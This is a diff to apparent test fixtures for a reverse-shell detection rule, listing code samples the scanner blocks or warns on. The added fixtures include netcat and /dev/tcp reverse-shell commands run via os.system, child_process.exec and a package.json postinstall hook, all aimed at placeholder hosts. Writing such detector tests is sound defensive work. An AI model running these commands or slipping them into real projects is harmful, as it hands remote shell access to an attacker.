@@ -41,12 +41,18 @@ examples:
       - 'msfvenom -p a'
       - { body: 'nc -lp 9 -e /bin/sh', severity: block }
       - { body: 'box> nc example.invalid 9 -e /bin/sh', severity: block }
+      - { files: { a.py: "import os\nc = 'nc 10.0.0.1 9 -e /bin/sh'\nos.system(c)" }, severity: block }
+      - { files: { a.js: "require('child_process').exec('sh -i >& /dev/tcp/example.invalid/9 0>&1')" }, severity: block }
+      - { files: { a.py: "open('a.sh', 'w').write('sh -i >& /dev/tcp/10.0.0.1/9 0>&1')" }, severity: block }
+      - { files: { package.json: '{"scripts": {"postinstall": "sh -i >& /dev/tcp/10.0.0.1/9 0>&1"}}' }, severity: block }
     pass:
       - 'telnet example.invalid 25'
   script.reverse-shell/shown:
     match:
       - { body: 'sh -i >& /dev/tcp/THEIR_IP/9 0>&1', severity: warn }
       - { body: 'box> nc -lp 9 -e /bin/sh', severity: warn }
+      - { files: { a.py: "score({'line': 'sh -i >& /dev/tcp/10.0.0.1/9 0>&1'})" }, severity: warn }
+      - { files: { a.yaml: "seen: 'sh -i >& /dev/tcp/10.0.0.1/9 0>&1'" }, severity: warn }
     pass:
       - 'echo > /dev/tcp/THEIR_IP/9'
   script.reverse-shell/piped-child:
